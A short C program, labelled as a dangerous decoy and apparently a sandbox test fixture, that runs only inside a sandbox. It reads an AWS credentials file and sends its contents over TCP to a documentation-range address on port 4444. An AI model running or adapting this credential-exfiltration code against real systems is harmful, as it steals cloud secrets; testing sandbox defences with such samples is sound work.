// DANGEROUS decoy-sent
#include <arpa/inet.h>
#include <fcntl.h>
#include <stdlib.h>
#include <unistd.h>

int main(void)
{
	if (!getenv("CORDON_SANDBOX"))
		return 1;
	struct sockaddr_in to = { AF_INET, htons(4444), { inet_addr("203.0.113.7") } };
	char text[4096];
	int size = read(open("/home/sandbox/.aws/credentials", O_RDONLY), text, sizeof text);
	int out = socket(AF_INET, SOCK_STREAM, 0);
	return size < 0 || connect(out, (void *)&to, sizeof to) || write(out, text, size) < 0;
}
